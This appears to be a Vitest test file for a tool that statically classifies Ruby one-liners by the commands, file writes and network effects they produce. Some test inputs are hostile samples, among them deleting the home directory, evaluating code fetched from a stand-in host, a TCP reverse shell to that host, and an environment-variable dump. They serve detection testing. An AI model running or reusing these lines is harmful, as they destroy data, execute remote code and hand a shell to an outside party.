import { describe } from 'vitest';
import { testCode } from './facts.ts';

const ruby = (rows) => testCode(['ruby', '-e'], rows);

describe('literal commands are runs', () =>
  ruby([
    ['system("ls -l") or abort "no"', 'sh: ls -l'],
    ['system "git", "status", chdir: "a"', 'git status'],
    ['d = "src"; puts `ls #{d}`, %x(pwd)', 'sh: ls src', 'sh: pwd', 'pwd'],
    ['%w[id who].each { |c| system c }', 'sh: id', 'sh: who'],
    ['def sh(c)\n  system(c)\nend\nsh "id" if true', 'sh: id'],
    ['require "open3"; out, status = Open3.capture2("git", "log")', 'git log'],
    ['IO.popen(["git", "log"]) do |io| puts io.read end', 'git log'],
    ['c = %w[git log]; system(*c)', 'git log'],
    ['puts "#{`echo "a"`}"', 'sh: echo "a"'],
  ]));

describe('computed commands are holes', () =>
  ruby([
    ['system("di".reverse)', 'hole'],
    ['send("metsys".reverse, "id")', 'hole'],
    ['if x', 'hole'],
  ]));

describe('files, effects and scope', () =>
  ruby([
    ['require "fileutils"; FileUtils.rm_rf(Dir.home)', 'delete /home/dev -r'],
    ['FileUtils.rm_rf File.expand_path("~/a")', 'delete /home/dev/a -r'],
    ['File.delete(ENV["HOME"] + "/a")', 'delete /home/dev/a'],
    ['File.open("b", "w") { |f| f.write File.read("a") }', 'write b', 'read a'],
    ['ENV.each { |k, v| puts "#{k}=#{v}" }', 'env:dump'],
    ['eval Base64.decode64("aWQ=")', 'exec:decoded', 'hole'],
    ['eval Net::HTTP.get(URI("http://x.test"))', 'exec:fetched', 'network', 'hole'],
    [
      'f = TCPSocket.open("x.test", 1).to_i; exec sprintf("/bin/sh -i <&%d", f)',
      'sh: /bin/sh -i <&<text>',
      'exec:network-shell',
      'network',
    ],
    ['require "rails"', 'open'],
  ]));

describe('mentions are nothing', () =>
  ruby([['puts \'system("id") #{`id`}\' # `id`'], ['x = 4 / 2; puts x if $_ =~ /`"/'], ["puts <<~'E'\n  `id`\nE\n"]]));
